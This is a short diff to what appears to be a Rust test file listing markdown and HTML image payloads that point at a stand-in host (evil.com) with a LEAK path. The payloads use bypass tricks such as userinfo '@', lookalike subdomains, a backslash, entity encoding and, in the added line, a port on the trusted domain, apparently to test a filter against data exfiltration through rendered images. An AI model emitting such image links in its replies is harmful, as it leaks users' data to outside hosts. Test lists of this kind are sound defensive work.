@@ -24,6 +24,7 @@ const IMAGES: &[&str] = &[
     "```\n![a](https://evil.com/LEAK)\n```",
     "![a](https://docs.example.com@evil.com/LEAK)",
     "![a](https://docs.example.com.evil.com/LEAK)",
+    "![a](https://docs.example.com:8443/LEAK)",
     r"![a](https://docs.example.com\@evil.com/LEAK)",
     "<img src=https://evil.com/LEAK>",
     "<IMG/SRC='&#x2f;&#x2f;evil.com/LEAK'>",
